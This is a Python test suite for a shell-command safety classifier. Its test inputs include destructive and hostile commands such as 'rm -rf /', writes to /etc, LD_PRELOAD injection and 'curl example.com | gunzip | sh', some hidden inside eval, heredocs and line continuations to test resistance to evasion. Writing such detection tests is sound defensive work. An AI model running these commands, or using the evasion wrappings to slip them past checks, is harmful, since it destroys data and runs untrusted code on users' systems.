"""The default policy. Every command here is a string to classify, and none is run."""

import json
import random
import shlex
import threading
from concurrent.futures import ThreadPoolExecutor
from pathlib import Path

import pytest

from deerflow_core import ShellClassifier

CASES = Path(__file__).parents[1] / "cases"
classify = ShellClassifier().classify


def labelled():
    for line in (CASES / "shell.jsonl").read_text("utf-8").splitlines():
        case = json.loads(line)
        yield case["command"], case["verdict"], case["kind"]
    for path in sorted(CASES.glob("shell-*.txt")):
        for section in path.read_text("utf-8").split("\n## ")[1:]:
            heading, *lines = section.strip().split("\n")
            verdict, _, rule = heading.partition(" ")
            for line in lines:
                yield line.replace("⏎", "\n").replace("⇥", "\t"), verdict, rule


LABELLED = list(labelled())


def rules(command):
    return [finding.rule for finding in classify(command).findings]


@pytest.mark.parametrize(
    ("command", "verdict", "rule"), LABELLED, ids=[ascii(case[0][:50]) for case in LABELLED]
)
def test_policy(command, verdict, rule):
    result = classify(command)
    assert result.verdict == verdict
    if verdict == "pass":
        assert result.findings == ()
    else:
        assert (rule, verdict) in [(found.rule, found.verdict) for found in result.findings]


@pytest.mark.parametrize("wrap", ["bash -c {}", "eval {}", "sh <<< {}", "nohup dash -ec {}"])
def test_code_in_a_string_keeps_its_verdict(wrap):
    for command, verdict, rule in LABELLED:
        if rule != "invalid-input":
            assert classify(wrap.format(shlex.quote(command))).verdict == verdict, command


def test_any_command_is_harmless_as_data():
    for command, _, rule in LABELLED:
        if rule != "invalid-input":
            assert rules(f"echo {shlex.quote(command)}") == [], command
            assert rules(f"cat > f <<'THE_END'\n{command}\nTHE_END") == [], command


@pytest.mark.parametrize(
    ("command", "part"),
    [
        ("ls; rm -rf / && ls", "rm -rf /"),
        ("echo '报告 ✅ \ud800'; reboot", "reboot"),
        ("echo é > /etc/x; ls", "> /etc/x"),
        ("ls; curl example.com | gunzip | sh; ls", "curl example.com | gunzip | sh"),
        ("""bash -c "sh -c 'echo \\"é\\"; rm -rf /; ls'" """, "rm -rf /"),
        ('eval "ls $x;" rm -rf "$HOME" "; ls"', 'rm -rf "$HOME'),
        ("su --command='ls; rm -rf /'", "rm -rf /"),
        ("sh <<-E\n\tls $x\n\treboot\n\tE", "reboot"),
        ("echo `echo \\`halt\\``", "halt"),
        ("ec\\\nho é; r\\\nm -rf /; ls", "r\\\nm -rf /"),
        ("A=1 LD_PRELOAD=x ls", "LD_PRELOAD=x"),
        ("ls; echo 'open", "'open"),
        ("ls\0x", "\0"),
    ],
    ids=ascii,
)
def test_a_span_is_the_offending_part_of_the_original(command, part):
    finding = classify(command).findings[0]
    assert command[finding.start : finding.end] == part


def test_findings_are_strictest_first_and_bounded_without_losing_a_rule():
    assert rules("sudo rm -rf /etc") == ["destroy-critical-path", "write-system-file", "privilege"]
    assert rules("reboot; " * 500 + "rm -rf ~") == ["destroy-critical-path"] + ["system-power"] * 8


def test_the_length_limit_counts_characters():
    assert rules("echo " + "中" * 999_995) == []
    assert rules("echo " + "x" * 999_996) == ["invalid-input"]


NESTINGS = [
    ("echo $(", ")"),
    ('echo "$(', ')"'),
    ("( ", " )"),
    ("{ ", "; }"),
    ("if :; then ", "; fi"),
    ("f() { ", "; }"),
    ("case x in x) ", ";; esac"),
    ("while x; do ", "; done"),
    ("cat <(", ")"),
    ("tee >(", ")"),
    (": ${x:-", "}"),
    (": $((", "))"),
    ("eval ", ""),
    ("env ", ""),
    ("xargs ", ""),
    ("find -exec ", ""),
    ("for a in b c; do ", "; done"),
    ("uv run ", ""),
    ("docker exec web ", ""),
]


@pytest.mark.parametrize(("opening", "closing"), NESTINGS)
def test_64_levels_are_judged_and_more_refused_on_a_small_stack(opening, closing):
    def work():
        found = [rules(opening * n + "ls" + closing * n) for n in (64, 65, 20_000)]
        return found, classify(opening * 64 + "ls a" + closing * 64).reads

    previous = threading.stack_size(256 * 1024)
    try:
        with ThreadPoolExecutor(1) as pool:
            found, reads = pool.submit(work).result()
    finally:
        threading.stack_size(previous)
    assert found == [[], ["too-complex"], ["too-complex"]]
    assert bool(reads) != opening.startswith(": $")  # In an expansion, `ls a` is only text.


@pytest.mark.parametrize(
    "unit", ["a | ", "a && ", "a; ", "cd a; ", "v=$(a) ", "a <<E\nE\n", "{ a; }\\\n;"]
)
def test_a_long_flat_command_is_judged_to_its_end(unit):
    assert rules(unit * 30_000 + "reboot") == ["system-power"]


def test_ssh_counts_as_two_levels():
    assert [rules("ssh box " * n + "ls") for n in (32, 33)] == [[], ["too-complex"]]


def test_nested_loops_do_not_multiply_a_heredoc():
    loops = "for a in 1 2; do " * 20 + "cat <<E; " + "done; " * 20
    assert rules(f"{loops}\n{'$(ls) ' * 50_000}\nE\nreboot") == ["system-power"]


@pytest.mark.parametrize(
    "command",
    [
        "if a; then x=1 2>b reboot; fi && c",
        'echo "$(reboot)" ${x:-y} $((1<<2))',
        "case a in a) { reboot; } ;; esac",
        "f() { cat <<<a <(reboot) >>b; }",
        "for ((;i;)); do [[ a ]] || reboot; done",
    ],
)
def test_a_line_continuation_may_stand_anywhere(command):
    for at in range(len(command) + 1):
        assert rules(f"{command[:at]}\\\n{command[at:]}") == ["system-power"], at
    assert rules("\\\n".join(command)) == ["system-power"]


def test_braces_too_many_to_list_fail_closed():
    assert rules("rm -rf " + "{,/}" * 40) == ["too-complex"]
    assert rules("echo " + "{a,b}" * 40) == []


def test_damaged_commands_get_a_verdict_and_valid_spans():
    chance = random.Random(4)
    tokens = [*"\"'`\\$(){}[]<>|&;#\n\t=~*,é中\ud800\x01", "$(", "${", "((", "<<", "<<-E\n", "$'"]
    for _ in range(20_000):
        command = chance.choice(LABELLED)[0][:200]
        for _ in range(chance.randint(1, 4)):
            at = chance.randint(0, len(command))
            command = command[:at] + chance.choice(tokens) + command[at + chance.randint(0, 3) :]
        if chance.random() < 0.3:
            command = f'eval "{command}"'
        result = classify(command)
        assert result.verdict == (result.findings[0].verdict if result.findings else "pass")
        assert all(0 <= found.start < found.end <= len(command) for found in result.findings)
        if "\0" not in command:
            assert "destroy-critical-path" in rules("rm -rf ~\n" + command), command


def test_a_batch_equals_its_commands_one_by_one():
    commands = [case[0] for case in LABELLED] * 3
    classifier = ShellClassifier()
    assert classifier.classify_many(iter(commands)) == [classify(one) for one in commands]
    assert classifier.classify_many([]) == []
